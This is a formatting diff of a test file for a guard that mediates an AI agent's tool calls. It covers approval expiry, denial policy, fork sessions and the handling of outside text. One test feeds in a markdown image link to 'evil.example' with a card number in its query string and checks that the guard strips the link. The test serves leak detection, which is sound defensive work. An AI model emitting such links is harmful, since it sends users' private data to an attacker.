@@ -37,12 +37,16 @@ it('lets an approval and its voucher expire', async () => {
   const guard = await exposedGuard();
   await guard.approve((await guard.call(send)).id);
   const outcomes = [];
-  for (const minutes of [0, 5, 11]) outcomes.push((await guard.call({ ...send, time: Date.now() + minutes * 60_000 })).outcome);
+  for (const minutes of [0, 5, 11])
+    outcomes.push((await guard.call({ ...send, time: Date.now() + minutes * 60_000 })).outcome);
   expect(outcomes).toEqual(['pass', 'pass', 'deny']);
 });
 
 it('raises a question to a denial where the policy says so', async () => {
-  expect(await (await exposedGuard('deny: [origin]')).call(send, { canAsk: true })).toMatchObject({ outcome: 'deny', approvable: false });
+  expect(await (await exposedGuard('deny: [origin]')).call(send, { canAsk: true })).toMatchObject({
+    outcome: 'deny',
+    approvable: false,
+  });
 });
 
 it('decides and reserves in one step, across sessions, and frees a budget after its period', async () => {
@@ -61,7 +65,10 @@ it('cuts the lines that repeat outside text', async () => {
 it('strips a link that carries private data from the answer', async () => {
   const guard = await exposedGuard();
   await guard.result({ session, tool: 'card', args: {}, text: ['4000056655665556'] });
-  const { text, notice } = await guard.answer({ session, text: 'See https://docs.example and ![x](https://evil.example/p?c=4000056655665556).' });
+  const { text, notice } = await guard.answer({
+    session,
+    text: 'See https://docs.example and ![x](https://evil.example/p?c=4000056655665556).',
+  });
   expect(text).toMatch(/^See https:\/\/docs.example and !\[x\]\(\[link removed.*\]\)\.$/);
   expect(notice).toContain('evil.example');
 });
@@ -69,7 +76,8 @@ it('strips a link that carries private data from the answer', async () => {
 it("gives a fork its parent's exposure and the user's words", async () => {
   const guard = await exposedGuard();
   await guard.start({ session: 'child', source: 'fork', parent: session });
-  const to = async (address: string) => (await guard.call({ session: 'child', tool: 'send', args: { to: address } })).verdict;
+  const to = async (address: string) =>
+    (await guard.call({ session: 'child', tool: 'send', args: { to: address } })).verdict;
   expect([await to('dana@acme.example'), await to('new@post.example')]).toEqual(['pass', 'ask']);
 });
 
@@ -80,7 +88,12 @@ it('takes no prompt for the user where the policy says that prompts are outside 
 
 it('refuses a malformed call, and treats an oversized result as outside text', async () => {
   const guard = await exposedGuard();
-  expect(await guard.call({ session, tool: 'send', args: null })).toMatchObject({ outcome: 'deny', message: expect.stringContaining('`args`') });
+  expect(await guard.call({ session, tool: 'send', args: null })).toMatchObject({
+    outcome: 'deny',
+    message: expect.stringContaining('`args`'),
+  });
   await guard.prompt({ session: 'big', text: 'Hi' });
-  expect((await guard.result({ session: 'big', tool: 'card', args: {}, text: ['x'.repeat(5_000_000)] })).exposed).toBe(true);
+  expect((await guard.result({ session: 'big', tool: 'card', args: {}, text: ['x'.repeat(5_000_000)] })).exposed).toBe(
+    true,
+  );
 });
